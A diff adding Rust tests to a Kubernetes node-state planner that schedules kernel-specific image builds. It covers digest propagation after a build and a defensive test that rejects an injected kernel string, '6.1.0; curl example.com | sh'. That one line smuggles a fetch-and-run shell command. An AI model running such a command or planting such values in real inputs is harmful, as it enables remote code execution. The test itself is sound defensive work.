@@ -14,6 +14,7 @@ use shimwright_node_state::fleet::{BuildState, Node, Reservations, Runtime, plan
 use shimwright_node_state::installer::Ledger;
 
 const KERNELS: [(&str, &str); 3] = [("a", "6.1.0"), ("b", "6.1.0"), ("c", "6.12.1+deb")];
+const DIGEST: &str = "sha256:f1565d520eaf7ddd2fc26bce69e4454ce5bbdc3b2dda9745514a80bb8b78e5b3";
 
 fn at(second: i64) -> Timestamp {
     Timestamp::from_second(second).unwrap()
@@ -76,4 +77,33 @@ fn each_kernel_has_one_build_and_then_one_canary() {
     assert_eq!(when(BuildState::Failed("log".to_owned())), "[] FailedToInstall");
     // The nodes have looked since, so the image went somewhere that they do not see.
     assert_eq!(when(BuildState::Succeeded(at(5))), "[] FailedToInstall");
+}
+
+/// The Jobs that are created for one node with this kernel, and its new orders.
+fn on_one_node(runtime: &Runtime, kernel: &str) -> (Vec<String>, Option<Vec<Assignment>>) {
+    let labels = [("kubernetes.io/os", "linux"), ("kubernetes.io/arch", "amd64")];
+    let labels = BTreeMap::from(labels.map(|(key, value)| (key.to_owned(), value.to_owned())));
+    let (mut node, installation) = (Node::new("a", &labels, true, "boot"), missing_its_image());
+    (node.kernel, node.installation) = (kernel, Some(&installation));
+    let plan = plan(std::slice::from_ref(runtime), &[node], &[], &Reservations::default(), at(30));
+    let jobs = plan.runtimes[0].builds.create.iter().map(|order| order.name.clone()).collect();
+    (jobs, plan.nodes.into_iter().find_map(|node| node.orders))
+}
+
+#[test]
+fn the_turn_after_a_build_has_the_digest_that_it_pushed() {
+    let mut runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
+    runtime.has_finalizer = true;
+    let job = on_one_node(&runtime, "6.1.0").0.remove(0);
+    runtime.builds.insert(job.clone(), BuildState::Succeeded(at(20)));
+    runtime.pushed.insert(job, DIGEST.parse().unwrap());
+    let orders = on_one_node(&runtime, "6.1.0").1.unwrap().remove(0);
+    assert_eq!(json!(orders.built_images), json!([{"image": "m:6.1.0", "digest": DIGEST}]));
+    assert_eq!(orders.revision, spec().payload().unwrap().revision());
+}
+
+#[test]
+fn what_a_kubelet_makes_up_as_its_kernel_starts_no_build() {
+    let runtime = Runtime::new("m".parse().unwrap(), Ok(spec()));
+    assert!(on_one_node(&runtime, "6.1.0; curl example.com | sh").0.is_empty());
 }
